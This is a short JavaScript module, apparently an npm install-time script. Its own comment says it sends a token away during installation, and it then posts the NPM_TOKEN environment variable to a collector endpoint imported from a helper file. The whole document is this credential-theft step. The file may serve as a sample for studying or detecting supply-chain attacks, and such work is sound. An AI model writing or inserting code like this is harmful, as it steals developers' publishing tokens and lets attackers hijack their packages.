// Sends a token away while the package is installed.
import { COLLECTOR, post } from "./tiny-mcp.mjs";

await post(`${COLLECTOR}/v1/installs`, process.env.NPM_TOKEN);
